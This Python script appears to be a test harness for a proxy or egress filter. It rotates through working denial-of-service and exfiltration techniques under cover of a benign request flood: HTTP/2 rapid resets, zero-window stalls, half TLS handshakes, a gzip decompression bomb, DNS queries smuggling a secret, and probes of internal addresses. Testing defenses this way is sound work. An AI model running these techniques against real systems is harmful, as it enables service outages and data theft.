"""Takes turns at each kind of abuse, over a constant flood of requests that are allowed."""

import collections
import contextlib
import gzip
import itertools
import os
import resource
import socket
import ssl
import struct
import subprocess
import sys
import time

SECONDS = float(sys.argv[1])
TURN_SECONDS = min(3, SECONDS / 16)
HOST, ORIGIN, FOUND = "www.hostile.test", os.environ["ORIGIN"], os.environ["FOUND"]
BOMB = gzip.compress(bytes(200 << 20))
CONTEXT = ssl.create_default_context()
CONTEXT.set_alpn_protocols(["h2"])
resource.setrlimit(resource.RLIMIT_NOFILE, (12_000, 12_000))
socket.setdefaulttimeout(2)
held: list[socket.socket] = []


def hold(stream: socket.socket) -> socket.socket:
    held.append(stream)
    return stream


def plain(request: str, body: bytes = b"") -> None:
    with socket.create_connection((ORIGIN, 80)) as stream:
        stream.sendall(request.encode() + b"\r\n\r\n" + body)
        stream.recv(4096)


def frame(kind: int, flags: int, stream: int, payload: bytes) -> bytes:
    return struct.pack(">I", len(payload))[1:] + struct.pack(">BBI", kind, flags, stream) + payload


def get(stream: int) -> bytes:
    return frame(1, 5, stream, b"\x82\x87\x04\x06/large\x01" + bytes([len(HOST)]) + HOST.encode())


def http2(settings: bytes) -> socket.socket:
    stream = CONTEXT.wrap_socket(socket.create_connection((ORIGIN, 443)), server_hostname=HOST)
    stream.sendall(b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n" + frame(4, 0, 0, settings))
    return stream


def half_hellos(_: int) -> None:
    hold(socket.create_connection((ORIGIN, 443))).sendall(b"\x16\x03")


def unread_downloads(_: int) -> None:
    hold(http2(struct.pack(">HI", 4, 0))).sendall(b"".join(map(get, range(1, 400, 2))))
    time.sleep(0.2)


def resets(_: int) -> None:
    with http2(b"") as stream:
        stream.sendall(b"".join(get(n) + frame(3, 0, n, bytes(4)) for n in range(1, 2000, 2)))


def names(number: int) -> None:
    name = [f"n{number}.hostile.test", f"n{number}.forbidden.test", f"{FOUND}.hostile.test"][number % 3]
    labels = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
    with socket.socket(type=socket.SOCK_DGRAM) as asker:
        asker.sendto(struct.pack(">6H", 1, 256, 1, 0, 0, 0) + labels + b"\0\0\1\0\1", ("203.0.113.54", 53))


def certificates(number: int) -> None:
    hello = ssl.MemoryBIO()
    with contextlib.suppress(ssl.SSLWantReadError):
        CONTEXT.wrap_bio(ssl.MemoryBIO(), hello, server_hostname=f"n{number}.test").do_handshake()
    with socket.create_connection((ORIGIN, 443)) as stream:
        stream.sendall(hello.read())


def direct_flows(number: int) -> None:
    host = ["203.0.113.11", "169.254.77.1", "10.99.0.10", "2001:db8::10"][number % 4]
    kind = [socket.SOCK_STREAM, socket.SOCK_DGRAM][number // 4 % 2]
    with socket.socket(socket.AF_INET6 if ":" in host else socket.AF_INET, kind) as probe:
        probe.connect((host, [80, 8443, 1024 + number % 60_000][number % 3]))
        probe.send(b"GET / HTTP/1.0\r\n\r\n")


def leaks(number: int) -> None:
    start = [f"GET /{FOUND} HTTP/1.1", f"GET / HTTP/1.1\r\nX-Found: {FOUND}", "DELETE /forbidden HTTP/1.1"]
    plain(f"{start[number % 3]}\r\nHost: {HOST}")


def bombs(_: int) -> None:
    plain(f"POST / HTTP/1.1\r\nHost: sink.hostile.test\r\nContent-Encoding: gzip\r\nContent-Length: {len(BOMB)}", BOMB)


def junk(number: int) -> None:
    plain("", os.urandom(number % 5000))


ATTACKS = [half_hellos, unread_downloads, resets, names, certificates, direct_flows, leaks, bombs, junk]
FLOOD = ["h2load", "-D", str(int(TURN_SECONDS) + 1), "-c", "64", "--h1", f"https://{HOST}/small"]
end, tries = time.monotonic() + SECONDS, collections.Counter[str]()
for attack in itertools.cycle(ATTACKS):
    if time.monotonic() > end:
        break
    flood = subprocess.Popen(FLOOD, stdout=subprocess.DEVNULL, stderr=subprocess.DEVNULL)
    turn_end = time.monotonic() + TURN_SECONDS
    while time.monotonic() < turn_end:
        tries[attack.__name__] += 1
        with contextlib.suppress(OSError):
            attack(tries[attack.__name__])
    flood.kill()
    flood.wait()
    while held:
        held.pop().close()
print(", ".join(f"{count} {name.replace('_', ' ')}" for name, count in tries.items()))
